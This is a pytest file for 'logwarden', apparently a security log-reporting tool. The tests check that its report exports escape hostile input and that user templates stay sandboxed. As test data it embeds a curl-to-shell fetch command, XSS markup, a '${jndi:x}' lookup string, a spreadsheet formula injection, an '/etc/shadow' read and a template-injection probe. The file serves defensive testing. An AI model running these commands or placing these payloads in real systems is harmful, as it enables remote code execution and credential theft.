import csv
import io
import json
import re
import shutil
from html.parser import HTMLParser

import pytest
import stix2
from markdown_it import MarkdownIt
from playwright.sync_api import sync_playwright
from pypdf import PdfReader

from tests.logs import guesses, intrusion, sudo
from tests.services import lacking

HOSTILE = "<img/src=x>[a](http://x.example)![b](c)\x1b[2J`*_|"
SCRIPT = "</title></svg><script>document.title=1</script>"
FETCH = "curl http://198.51.100.9/a | sh"


def tags_in(html):
    parser, tags = HTMLParser(), set()
    parser.handle_starttag = lambda tag, _: tags.add(tag)
    parser.feed(html)
    return tags


def test_log_text_stays_text(scan, cli):
    lines = [{"message": line, "host.name": HOSTILE} for line in ["${jndi:x}" + HOSTILE]]
    result = scan([*lines, *guesses(5, user=HOSTILE)])

    html = (result.folder / "report.html").read_text()
    markdown = cli("report", "--scan", result.folder, "--format", "md").output

    assert "&lt;img/src=x&gt;" in html
    assert "img" not in tags_in(html)
    assert not {"img", "a", "code", "em"} & tags_in(MarkdownIt().render(markdown))
    assert "\x1b" not in html + markdown + result.output


def test_a_report_covers_one_incident_or_a_date_range(scan, cli):
    result = scan([*intrusion(), *guesses(5, start=86_400, address="192.0.2.200")])
    report = ("report", "--scan", result.folder, "--format", "md")

    one = cli(*report, result.incidents[0]["logwarden"]["id"]).output
    next_day = cli(*report, "--from", "2026-03-03", "--to", "2026-03-04").output

    assert "1 incident from 4 alerts" in one
    assert "/usr/bin/cat /etc/shadow" in one
    assert "1 incident from 1 alert" in next_day
    assert "192.0.2.200" in next_day
    assert "no incident nope" in cli(*report, "nope", status=1).output


@pytest.fixture
def hostile(scan):
    lines = [{"message": "${jndi:x}" + each, "host.name": each} for each in (HOSTILE, SCRIPT)]
    return scan([*lines, *guesses(5, user="=cmd|'/c calc'!A1"), sudo(f"/bin/sh -c {FETCH}", 9)])


def test_in_a_browser_markup_stays_text_and_the_page_fits_a_phone(hostile):
    if not (chromium := shutil.which("chromium")):
        lacking("Install chromium.")
    # Without the policy, so that escaping is tested by itself.
    html = re.sub("<meta http-equiv.*", "", (hostile.folder / "report.html").read_text())
    with sync_playwright() as playwright:
        page = playwright.chromium.launch(executable_path=chromium).new_page()
        page.route("**", lambda route: route.abort())
        page.set_viewport_size({"width": 360, "height": 800})
        page.set_content(html)

        assert page.title() == "Security report"
        assert page.locator("script, img").count() == 0
        assert SCRIPT in page.locator("body").inner_text()
        assert page.evaluate("document.documentElement.scrollWidth") == 360


def test_no_cell_is_a_formula_and_no_export_holds_an_escape(hostile, cli):
    exports = [
        cli("report", "--scan", hostile.folder, "--format", f).stdout for f in ("csv", "json")
    ]
    id = next(i["logwarden"]["id"] for i in hostile.incidents if HOSTILE in i["related"]["hosts"])

    rows = list(csv.DictReader(io.StringIO(exports[0])))
    assert "'=cmd|'/c calc'!A1" in [row["accounts"] for row in rows]
    assert len(rows) == len(json.loads(exports[1])) == len(hostile.incidents)
    assert "\x1b" not in "".join(exports) + cli("incidents", id, "--scan", hostile.folder).output


def test_the_stix_bundle_is_valid_and_holds_the_indicators(hostile, cli, tmp_path):
    cli("report", "--scan", hostile.folder, "--out", "all.stix.json")

    objects = stix2.parse((tmp_path / "all.stix.json").read_text()).objects
    ids = [each.id for each in objects]
    assert len(ids) == len(set(ids))
    assert {each.pattern for each in objects if each.type == "indicator"} == {
        "[ipv4-addr:value = '203.0.113.9']",
        "[url:value = 'http://198.51.100.9/a']",
    }
    related = [each for each in objects if each.type == "relationship"]
    assert {end for each in related for end in (each.source_ref, each.target_ref)} <= set(ids)


def test_a_pdf_holds_the_report(scan, cli, tmp_path):
    cli("report", "--scan", scan(intrusion()).folder, "--out", "week.pdf")

    text = "".join(page.extract_text() for page in PdfReader(tmp_path / "week.pdf").pages)
    assert "/etc/shadow" in text


def test_a_users_template_is_used_and_cannot_leave_the_sandbox(scan, cli, tmp_path):
    report = ("report", "--scan", scan(intrusion()).folder, "--templates", "mine")
    (folder := tmp_path / "mine/reports").mkdir(parents=True)

    (folder / "incident.html").write_text("<p>Ours: {{ incident.logwarden.severity }}</p>")
    assert "<p>Ours: high</p>" in cli(*report).output

    (folder / "report.md").write_text("{{ overview.add.__globals__ }}")
    assert "unsafe" in cli(*report, "--out", "r.md", status=2).output
    assert not (tmp_path / "r.md").exists()
